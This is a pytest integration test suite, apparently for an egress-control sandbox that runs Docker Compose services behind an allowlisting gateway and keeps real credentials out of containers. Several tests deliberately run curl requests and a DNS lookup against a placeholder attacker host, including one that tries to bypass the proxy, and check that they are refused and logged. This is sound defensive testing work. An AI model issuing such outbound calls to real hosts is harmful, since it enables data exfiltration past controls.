import json
import os
import re
import secrets
import signal
import subprocess
from importlib.resources import files
from pathlib import Path

import pytest

from egress.audit.keys import key_directory
from egress.sandbox.run_lock import run_locks_directory
from tests.backends.docker.support import container, copy_of, remains
from tests.support.cli import EGRESS, egress, environment, execute, read_env, read_records
from tests.support.contents import PARTS, places_of
from tests.support.docker import docker
from tests.support.waiting import free_port, wait_for

pytestmark = pytest.mark.docker
POLICY = {"allow": ["api.test"]}
CURL_CANNOT_CONNECT = 7
WAITS = {"image": "egress-workload", "command": "sleep 600", "stop_signal": "SIGKILL"}


def started(project, policy=POLICY, *flags):
    run = project.up(policy, "-d", *flags)
    assert run.status == 0, run.stderr
    return run.records("start")[0]


def ending(project):
    return wait_for(lambda: read_records(project.folder, "end"), "the seal")[0]


def test_services_are_contained_from_up_until_a_plain_down(any_project, portal, origin):
    project, real = any_project, f"shop_{secrets.token_hex(16)}"
    portal.serve(origin)
    project.env["TOKEN"] = real
    (project.path / "keys.env").write_text(f"FROM_FILE={real}\n")
    agent = {
        "environment": ["TOKEN", "HEADER=Bearer ${TOKEN}", "PRICE=$$5"],
        "env_file": "keys.env",
        "depends_on": ["web"],
        "mem_limit": "200m",
        "pids_limit": 10**6,
        "volumes": ["notes:/notes"],
    }
    web = {"command": "python3 -m http.server 8000", "expose": [8000], "user": "root"}
    project.write({"agent": WAITS | agent, "web": WAITS | web}, volumes={"notes": {}})
    start = started(project, POLICY | {"credentials": {"TOKEN": {"hosts": ["api.test"]}}})
    assert start["mode"] == "compose"
    assert set(start["services"]) == {"agent", "web"}
    assert set(start["self_check"].values()) == {True}
    assert [m["source"] for m in start["grants"]["mounts"]] == [f"volume {project.name}_notes"]

    refused = project.shell(
        "agent",
        f"""curl -sS https://attacker.test/proxied
        curl -sS --noproxy '*' https://attacker.test/unproxied
        curl -sS --noproxy '*' http://{portal.address}/direct
        getent hosts secret.attacker.test""",
    )
    assert refused.stdout.count("host-not-allowed") == 2
    assert origin.received_nothing()
    allowed = 'curl -sS -H "Authorization: $HEADER" https://api.test/; echo "$PRICE" | tee ~/kept'
    assert project.shell("agent", allowed).stdout == "ok$5\n"
    assert [r.header("authorization") for r in origin.requests] == [f"Bearer {real}"]
    for service in ("agent", "web"):
        assert project.shell(service, "env -i curl -sS https://api.test/").stdout == "ok"
    assert project.shell("web", "update-ca-certificates").status == 0
    neighbour = "curl -fsS --retry 30 --retry-connrefused --retry-delay 1 http://web:8000/"
    assert "Directory listing" in project.shell("agent", neighbour).stdout

    found, dummy = project.inspect("agent"), read_env(project.folder)["TOKEN"]
    assert f"FROM_FILE={dummy}" in found["Config"]["Env"]
    assert not found["Config"]["User"].startswith("0:")
    limits = [found["HostConfig"][key] for key in ("Memory", "PidsLimit", "CapDrop")]
    assert limits == [200 * 2**20, 1024, ["ALL"]]
    assert found["HostConfig"]["LogConfig"]["Type"] == "json-file"
    project.shell("agent", 'echo "$TOKEN" > /tmp/control')
    assert places_of(found["Id"], [real, dummy]) == {real: set(), dummy: PARTS}
    ours = [container(start["run"], role) for role in ("gateway", "tripwire")]
    everyone = docker("inspect", *ours, *project.containers())
    assert real not in everyone
    mounted = [mount["Source"] for each in json.loads(everyone) for mount in each["Mounts"]]
    assert not any(key_directory().is_relative_to(source) for source in mounted)
    for path in (*project.folder.rglob("*"), *run_locks_directory().rglob("*")):
        assert not path.is_file() or real.encode() not in path.read_bytes()

    assert project.compose("down").status == 0
    assert ending(project)["outcome"] == "exited"
    assert egress("verify", project.folder).status == 0
    assert read_records(project.folder, "connection", reason="direct-connection")
    assert read_records(project.folder, "dns", host="secret.attacker.test")
    assert len(read_records(project.folder, "request", reason="host-not-allowed")) == 2
    wait_for(lambda: not remains(), "nothing to be left")
    assert project.containers("-a") == []


def test_the_shipped_file_runs_any_command_and_gives_its_status(any_project, portal, origin):
    project = any_project
    portal.serve(origin)
    shipped = ["-f", files("egress.compose") / "compose.yaml", "-p", project.name]
    project.env["COMMAND"] = "sh -c 'curl -sS https://api.test/; echo; exit 7'"
    run = project.up(POLICY, *shipped, "--exit-code-from", "agent", "agent")
    assert (run.status, len(origin.requests)) == (7, 1), run.stderr
    assert run.records("end")[0]["status"] == 7
    assert remains() == []
    assert project.egress("compose", "down", *shipped).status == 0
    assert project.containers("-a") == []


def test_a_refusal_is_shown_live_and_can_fail_the_job(project, tmp_path):
    project.write({"job": WAITS | {"command": "curl -s https://attacker.test/"}})
    run = project.up(POLICY, "--fail-on", "deny", "--summary", tmp_path / "summary.md")
    assert run.status == 123
    assert "refused: GET https://attacker.test/" in run.stderr
    assert "host-not-allowed" in (tmp_path / "summary.md").read_text()


def test_a_run_outlasts_a_restart_and_our_down_waits_for_its_seal(project, portal, origin):
    portal.serve(origin)
    project.write({"agent": WAITS})
    start = started(project)
    again = project.egress("compose", "up", "-d")
    assert (again.status, "already up" in again.stderr) == (125, True)
    assert project.compose("restart").status == 0
    assert project.shell("agent", "curl -sS https://api.test/").stdout == "ok"
    down = project.egress("compose", "down")
    assert f"run {start['run']}: 1 request" in down.stderr
    assert egress("verify", project.folder).status == 0
    assert (remains(), project.containers("-a")) == ([], [])


def test_a_detached_job_is_sealed_when_it_ends_and_keeps_its_output_and_files(project):
    (project.path / "out").mkdir()
    job = {"command": "sh -c 'echo finished | tee /out/result'", "volumes": ["./out:/out"]}
    project.write({"job": WAITS | job})
    started(project)
    assert ending(project)["outcome"] == "exited"
    assert "finished" in project.compose("logs").stdout
    wait_for(lambda: not remains(), "nothing to be left")
    assert (project.path / "out/result").stat().st_uid == os.getuid()


@pytest.mark.parametrize("role", ["gateway", "tripwire"])
def test_when_the_gateway_or_tripwire_dies_even_a_restarting_service_stays_dead(project, role):
    project.write({"agent": WAITS | {"restart": "always"}})
    docker("kill", container(started(project)["run"], role))
    wait_for(lambda: not remains() and not project.containers(), "the service to die")
    assert project.compose("start").status != 0
    assert project.containers() == []
    assert [end["outcome"] for end in read_records(project.folder, "end")] in ([], ["failed"])


def test_the_time_limit_ends_a_detached_run(project):
    project.write({"agent": WAITS | {"restart": "always"}})
    project.up(POLICY, "-d", "--timeout", "3s")
    assert ending(project)["outcome"] == "timeout"
    wait_for(lambda: not project.containers(), "the service to die")


def test_a_container_of_the_users_is_no_service_though_its_image_came_from_one(project):
    project.write({"agent": WAITS})
    started(project)
    service = project.inspect("agent")["Id"]
    with copy_of(service) as own:
        docker("rm", "-f", service)
        assert ending(project)["outcome"] == "exited"
        wait_for(lambda: not remains(), "nothing to be left")
        assert docker("ps", "-q", "-f", f"name={own}")


def test_the_disk_limit_counts_stopped_services_and_a_shared_volumes_growth_once(
    project, default_image
):
    volume = f"{project.name}_notes"
    docker("volume", "create", f"--label=com.docker.compose.project={project.name}", volume)
    earlier = ["--rm", "--pull=never", "--network=none", f"--volume={volume}:/notes", default_image]
    docker("run", *earlier, "fallocate", "-l", "20000000", "/notes/old")
    shares = WAITS | {"user": "root", "volumes": ["notes:/notes"]}
    job = WAITS | {"command": "fallocate -l 3000000 /tmp/left"}
    project.write(
        {"one": shares, "two": shares, "job": job},
        volumes={"notes": {"external": True, "name": volume}},
    )
    started(project, POLICY | {"sandbox": {"limits": {"disk": "10MB"}}})
    docker("wait", project.inspect("job")["Id"])
    # All at once, so that no look finds it half written.
    project.shell("one", "fallocate -l 8000000 /notes/large")
    end = ending(project)
    assert (end["outcome"], end["status"]) == ("stopped", 123)
    assert re.search(r"written 11(\.\d+)? MB, past its disk limit of 10 MB", end["message"])
    wait_for(lambda: not project.containers(), "the services to die")


def test_a_service_reaches_a_granted_host_port_and_no_other(project, make_origin):
    granted, other = make_origin(), make_origin()
    project.write({"agent": WAITS})
    start = started(project, {"sandbox": {"host_ports": [granted.plain_port]}})
    assert start["grants"]["host_ports"] == [granted.plain_port]
    get = "curl -fsS host.docker.internal:{}"
    assert project.shell("agent", get.format(other.plain_port)).status != 0
    assert project.shell("agent", get.format(granted.plain_port)).stdout == "ok"
    assert read_records(project.folder, "connection", port=granted.plain_port, decision="allow")
    assert other.received_nothing()


@pytest.mark.parametrize(("number", "whole"), [(signal.SIGINT, True), (signal.SIGKILL, False)])
def test_the_services_do_not_outlive_us(project, number, whole):
    project.write({"agent": WAITS | {"command": "sh -c 'echo is-up; exec sleep 600'"}})
    command = [*EGRESS, *project.up_arguments(POLICY)]
    options = {"cwd": project.path, "env": environment(project.env), "stdout": subprocess.PIPE}
    with subprocess.Popen(command, **options) as process:
        assert any(b"is-up" in line for line in process.stdout)
        process.send_signal(number)
        process.communicate(timeout=120)
    wait_for(lambda: not project.containers(), "the service to die")
    assert (egress("verify", project.folder).status == 0) is whole
    assert project.egress("compose", "down").status == 0
    assert (remains(), project.containers("-a")) == ([], [])


def test_a_built_image_is_used_but_never_built(any_project, default_image):
    project = any_project
    Path(project.path, "Dockerfile").write_text(f"FROM {default_image}\nCMD echo from-the-build\n")
    project.write({"job": {"build": "."}})
    assert "run `docker compose build`" in project.up(POLICY).stderr
    project.env["DOCKER_BUILDKIT"] = "0"
    built = project.compose("build")
    assert built.status == 0, built.stderr
    try:
        assert "from-the-build" in project.up(POLICY).stdout
    finally:
        project.compose("down", "--rmi", "local")


def test_values_reach_the_service_as_they_were_written(any_project):
    words = ["=", "no", "12:30", "1.10", "010", "é 😀", "a: b", "2026-01-02", "$$HOME"]
    printing = json.dumps(["printf", "[%s]", *words, "\n"], ensure_ascii=False)
    text = f"services:\r\n  job:\r\n    image: egress-workload\r\n    command: {printing}\r\n"
    (any_project.path / "compose.yaml").write_text(text, "utf-8-sig")
    run = any_project.up(POLICY)
    assert "".join(f"[{word}]" for word in words).replace("$$", "$") in run.stdout, run.stderr


def test_a_service_has_a_name_and_its_apt_is_pointed_at_the_policys_mirror(project):
    script = "sh -c 'echo user=$$(whoami); grep -r mirror.test /etc/apt'"
    project.write({"job": WAITS | {"command": script}})
    run = project.up({"registries": {"apt": {"url": "http://mirror.test/debian"}}})
    assert "user=egress" in run.stdout, run.stderr
    assert "http://mirror.test/debian" in run.stdout


def test_a_services_port_is_published_by_the_policy(project):
    port = free_port()
    project.write({"web": WAITS | {"command": "python3 -m http.server 8000"}})
    start = started(project, {"sandbox": {"publish": f"{port}:8000"}})
    assert start["grants"]["publish"] == [{"host_port": port, "port": 8000}]
    fetch = ["curl", "-fsS", "--noproxy", "*", f"http://localhost:{port}/"]
    wait_for(lambda: execute(fetch).status == 0, "the server")
    assert project.compose("down").status == 0
    assert ending(project)["outcome"] == "exited"
    wait_for(lambda: execute(fetch).status == CURL_CANNOT_CONNECT, "the port to close")
